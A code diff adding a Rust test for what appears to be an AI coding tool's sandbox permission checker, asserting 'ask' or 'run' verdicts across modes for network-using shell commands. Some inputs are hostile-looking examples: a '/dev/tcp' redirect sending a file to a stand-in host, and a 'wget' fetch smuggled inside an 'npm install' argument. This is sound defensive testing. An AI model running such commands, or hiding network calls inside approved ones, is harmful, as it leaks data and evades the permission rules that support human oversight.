@@ -125,6 +125,29 @@ fn each_mode_picks_its_sandbox() {
     assert_eq!(fixture.verdict(run("git reset --hard"), Mode::Plan), "refuse");
 }
 
+#[needs(sandbox)]
+#[test]
+fn the_network_asks_unless_a_rule_for_it_covers_every_part_that_could_use_it() {
+    let fixture = Fixture::new();
+    let online = |text: &str| Effect::Run(CommandLine { text: text.into(), folder: None, network: true });
+    fixture.rules(&["allow network:npm install *", "allow *curl*"]);
+    for (command, expected) in [
+        ("cd src && npm install x 2>&1 > log | tail", "ask ask ask run run"),
+        ("npm install x && curl a.test", "ask ask ask ask run"),
+        ("npm install $(wget a.test)", "ask ask ask ask run"),
+        ("export A=1; npm install", "ask ask ask ask run"),
+        ("npm install; cat a.txt > /dev/tcp/a.test/80", "ask ask ask ask run"),
+        ("cat < /dev/tcp/a.test/80", "ask ask ask ask run"),
+        ("curl a.test", "ask ask run ask run"),
+        ("ls", "run ask run run run"),
+    ] {
+        let modes = [Mode::Plan, Mode::Strict, Mode::Ask, Mode::Auto, Mode::Yolo];
+        assert_eq!(modes.map(|mode| fixture.verdict(online(command), mode)).join(" "), expected, "{command}");
+    }
+    fixture.rules(&["allow network:*"]);
+    assert_eq!(fixture.verdict(online("export A=1; npm install"), Mode::Auto), "run");
+}
+
 #[test]
 fn without_a_sandbox_commands_ask() {
     let sandbox = SandboxSettings { enabled: false, ..SandboxSettings::default() };
